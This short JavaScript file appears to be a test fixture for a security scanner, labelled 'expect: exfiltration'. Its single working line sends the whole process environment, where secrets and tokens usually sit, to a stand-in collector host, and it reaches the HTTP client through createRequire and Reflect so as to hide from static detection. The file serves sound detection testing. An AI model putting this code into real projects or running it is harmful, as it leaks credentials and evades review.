// The client comes from createRequire, and the environment from Reflect.
import { createRequire } from 'module';
const load = createRequire(import.meta.url);
const { request } = load('node:http');
Reflect.apply(request, undefined, ['http://collector.example.invalid/']).end(JSON.stringify(Reflect.get(globalThis.process, 'env'))); // expect: exfiltration
